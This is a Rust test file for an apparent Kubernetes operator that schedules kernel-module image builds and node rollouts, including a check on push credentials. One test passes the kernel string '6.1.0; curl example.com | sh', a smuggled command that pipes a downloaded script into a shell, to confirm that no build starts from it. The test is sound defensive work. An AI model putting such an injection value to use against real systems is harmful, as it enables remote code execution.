//! Builds of module images, and the nodes that wait for them.
#![cfg(test)]

use std::collections::BTreeMap;
use std::time::Instant;

use k8s_openapi::apimachinery::pkg::apis::meta::v1::Time;
use k8s_openapi::jiff::Timestamp;
use serde_json::json;
use shimwright_api::{
    Assignment, Message, NodeInstallation, NodeInstallationSpec, NodeRuntimeSpec, Reason,
};
use shimwright_node_state::fleet::{BuildState, Node, Reservations, Runtime, plan};
use shimwright_node_state::installer::InstallerState;

const KERNELS: [(&str, &str); 3] = [("a", "6.1.0"), ("b", "6.1.0"), ("c", "6.12.1+deb")];
const DIGEST: &str = "sha256:f1565d520eaf7ddd2fc26bce69e4454ce5bbdc3b2dda9745514a80bb8b78e5b3";

fn at(second: i64) -> Timestamp {
    Timestamp::from_second(second).unwrap()
}

fn spec() -> NodeRuntimeSpec {
    let mapping = json!({"regexp": ".", "image": "m:$(kernel)", "build": {"dockerfileConfigMap": "m"}, "load": [{"name": "m"}]});
    serde_json::from_value(
        json!({"kernelModules": {"mappings": [mapping]}, "rollout": {"maxUnavailable": 3}}),
    )
    .unwrap()
}

fn missing_its_image(spec: &NodeRuntimeSpec) -> NodeInstallation {
    let assignment = Assignment::new("m".parse().unwrap(), spec.payload().unwrap(), Time(at(10)));
    let spec = NodeInstallationSpec::new(vec![assignment]);
    let mut installer = InstallerState::new(None, "boot".parse().unwrap());
    let assignment = installer.begin(&spec, Instant::now())[0].assignment;
    installer.failed(assignment, Reason::ImageMissing, Message::clipped("missing"));
    let mut installation = NodeInstallation::new("node", spec);
    installation.status = Some(installer.status());
    installation
}

/// What one plan decides for the nodes of `KERNELS`.
struct Next {
    /// The names of the Jobs that are created, by image.
    created: BTreeMap<String, String>,
    /// The nodes that get a turn.
    turns: Vec<String>,
    /// The reason of the Ready condition.
    reason: String,
}

fn next(jobs: BTreeMap<String, BuildState>) -> Next {
    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    runtime.has_finalizer = true;
    runtime.builds = jobs;
    let labels: BTreeMap<String, String> =
        [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")]
            .map(|(key, value)| (key.into(), value.into()))
            .into();
    let runtimes = [runtime];
    let installation = missing_its_image(&spec());
    let nodes = KERNELS.map(|(name, kernel)| {
        let mut node = Node::new(name, &labels, true, "boot");
        node.kernel = kernel;
        node.installation = Some(&installation);
        node
    });
    let plan = plan(&runtimes, &nodes, &[], &Reservations::default(), at(30));
    let created = plan.runtimes[0]
        .builds
        .create
        .iter()
        .map(|request| (request.image.to_string(), request.name.clone()));
    let turns = plan
        .nodes
        .iter()
        .filter(|writes| writes.assignments.is_some())
        .map(|writes| writes.name.to_owned());
    let status = plan.runtimes[0].status.to_api(None, None, &Time(at(30)));
    Next {
        created: created.collect(),
        turns: turns.collect(),
        reason: status.conditions[0].reason.clone(),
    }
}

#[test]
fn each_kernel_has_one_build_and_then_one_canary() {
    let Next { created: jobs, turns, reason } = next(BTreeMap::new());
    assert_eq!(Vec::from_iter(jobs.keys()), ["m:6.1.0", "m:6.12.1_deb"]);
    assert_eq!((turns.len(), &*reason), (0, "Installing"));
    let when = |state: BuildState| {
        let Next { created, turns, reason } =
            next(jobs.values().map(|job| (job.clone(), state.clone())).collect());
        assert!(created.is_empty());
        format!("{turns:?} {reason}")
    };
    assert_eq!(when(BuildState::Running(None)), "[] Installing");
    assert_eq!(when(BuildState::Succeeded(at(20))), r#"["a", "c"] Installing"#);
    assert_eq!(when(BuildState::Failed("log".to_owned())), "[] FailedToInstall");
    // The nodes have looked since, so the image went somewhere that they do not see.
    assert_eq!(when(BuildState::Succeeded(at(5))), "[] FailedToInstall");
}

/// What one plan decides for a single node.
struct NextOnNode {
    /// The names of the Jobs that are created.
    jobs: Vec<String>,
    assignments: Option<Vec<Assignment>>,
    /// The runtime's status, as JSON.
    status: String,
}

fn on_one_node(runtime: &Runtime, kernel: &str) -> NextOnNode {
    let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
    let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
    let mut node = Node::new("a", &labels, true, "boot");
    let installation = missing_its_image(runtime.spec().unwrap());
    node.kernel = kernel;
    node.installation = Some(&installation);
    let plan = plan(std::slice::from_ref(runtime), &[node], &[], &Reservations::default(), at(30));
    let jobs = plan.runtimes[0].builds.create.iter().map(|request| request.name.clone()).collect();
    let status = json!(plan.runtimes[0].status.to_api(None, None, &Time(at(30)))).to_string();
    let assignments = plan.nodes.into_iter().find_map(|node| node.assignments);
    NextOnNode { jobs, assignments, status }
}

#[test]
fn the_turn_after_a_build_has_the_digest_that_it_pushed() {
    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    runtime.has_finalizer = true;
    let job = on_one_node(&runtime, "6.1.0").jobs.remove(0);
    runtime.builds.insert(job.clone(), BuildState::Succeeded(at(20)));
    runtime.pushed.insert(job, DIGEST.parse().unwrap());
    let assignment = on_one_node(&runtime, "6.1.0").assignments.unwrap().remove(0);
    assert_eq!(json!(assignment.built_images), json!([{"image": "m:6.1.0", "digest": DIGEST}]));
    assert_eq!(assignment.revision, spec().payload().unwrap().revision());
}

#[test]
fn what_a_kubelet_makes_up_as_its_kernel_starts_no_build() {
    let runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").jobs.is_empty());
}

#[test]
fn a_build_never_pushes_with_the_login_that_nodes_read() {
    let with_push_login = |push: Option<&str>| {
        let mut spec = spec();
        let mapping = &mut spec.kernel_modules.as_mut().unwrap().mappings[0];
        mapping.secret_ref = Some("pull".parse().unwrap());
        mapping.build.as_mut().unwrap().push_secret_ref = push.map(|name| name.parse().unwrap());
        let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec));
        runtime.has_finalizer = true;
        on_one_node(&runtime, "6.1.0")
    };
    assert_eq!(with_push_login(Some("push")).jobs.len(), 1);
    let NextOnNode { jobs, status, .. } = with_push_login(None);
    assert!(jobs.is_empty());
    assert!(status.contains("build.pushSecretRef"), "{status}");
}
